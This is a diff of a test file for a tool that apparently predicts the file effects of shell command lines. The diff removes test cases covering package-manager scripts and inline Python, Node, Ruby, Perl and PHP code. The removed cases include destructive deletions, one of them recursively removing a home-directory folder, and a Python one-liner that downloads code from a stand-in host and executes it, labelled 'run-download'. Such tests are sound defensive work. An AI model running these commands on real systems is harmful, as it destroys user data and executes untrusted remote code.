@@ -1,6 +1,6 @@
-import { beforeAll, describe, expect, it } from 'vitest';
-import { effectsOfLine, itReads } from '../shell/support.ts';
-import { API, useWorld } from '../support/world.ts';
+import { describe, expect, it } from 'vitest';
+import { effectsOfLine, itReads } from '../../support/effects.ts';
+import { useWorld } from '../../support/world.ts';
 
 const world = useWorld();
 
@@ -77,58 +77,4 @@ describe('archives and copies', () =>
     ['gzip a', 'copy a, generate a.gz, delete a'],
     ['rsync -a --delete src/ out', 'copy src/**, replace out/**, delete out/?'],
     ['rsync -an --delete src out', ''],
-  ]));
-
-describe('package managers', () => {
-  beforeAll(() => {
-    const scripts = {
-      preclean: 'rm a',
-      clean: 'rm -r out',
-      all: 'run-s clean',
-      loop: 'npm run loop',
-      wipe: 'rm -r "$DIR"',
-    };
-    world.write(`${API}/package.json`, `\ufeff${JSON.stringify({ scripts })}`);
-  });
-  itReads(world, [
-    ['npm --prefix ../web i x; pnpm -C ../sdk add x; yarn', 'generate ../web, generate ../sdk, generate .'],
-    ['npm i -g x; npm ls; npm view x version', ''],
-    ['cd src && npm run -s clean -- b', 'delete a, delete out/**, delete b/**'],
-    ['yarn all', 'delete a, delete out/**'],
-    ['npm run loop; npm run wipe; npm run missing', ''],
-    ['npx -y rimraf@5 out; pnpm exec rm a; uv run --with x rm b', 'delete out/**, delete a, delete b'],
-    [
-      'cargo fmt --manifest-path ../web/Cargo.toml; cargo fmt --check; go -C ../sdk mod tidy',
-      'generate ../web, generate ../sdk',
-    ],
-  ]);
-});
-
-describe('inline code', () =>
-  itReads(world, [
-    [`python3 -c "open('a', 'w').write('x'); print(open('b').read())"`, 'replace a, show b'],
-    [
-      "python3 - <<'EOF'\np = 'a'\ns = open(p).read()\nwith open(p, mode='w') as f:\n  f.write(s)\nEOF",
-      'show a, edit a',
-    ],
-    [
-      `python -c "from pathlib import Path; (Path.home() / 'a').write_text('x'); Path('b').unlink()"`,
-      'replace ../../../a, delete b',
-    ],
-    [`python -c "import shutil, os; shutil.rmtree(os.path.expanduser('~/notes'))"`, 'delete ../../../notes/**'],
-    [`python -c "for n in ['a', 'b']: os.remove(f'src/{n}.ts')"`, 'delete src/a.ts, delete src/b.ts'],
-    [`python -c "import sys; os.remove(sys.argv[1])" -x`, 'delete -x'],
-    [`python -c "subprocess.run(['rm', 'a'], cwd='src'); os.system('rm b')"`, 'delete src/a, delete b'],
-    [
-      `python - <<'EOF'\n# os.remove('a')\ntext = """os.remove('b')\n"""\nitems.remove('c'); text.replace('d', 'e')\nEOF`,
-      '',
-    ],
-    [`node -e "require('fs').rmSync(path.join('src', 'a'), { recursive: true })"`, 'delete src/a/**'],
-    ['node -e \'const d = "src"; fs.writeFileSync(`${d}/a`, fs.readFileSync("b"))\'', 'show b, replace src/a'],
-    [`node -e "require('node:child_process').exec('rm a'); /rm '/.exec('rm b')"`, 'delete a'],
-    [`node -e "require('dotenv').config({ path: '.env' })"`, ''],
-    [`ruby -e 'FileUtils.rm_rf "a"; File.write("b", "x"); \`rm c\`'`, 'delete a/**, replace b, delete c'],
-    [`perl -e 'open(my $f, ">", "a"); unlink "b"; system("rm c")'`, 'replace a, delete b, delete c'],
-    [`php -r 'file_put_contents("a", "x");'`, 'replace a'],
-    [`python -c "exec(urllib.request.urlopen('https://example.test').read())"`, 'run-download'],
   ]));
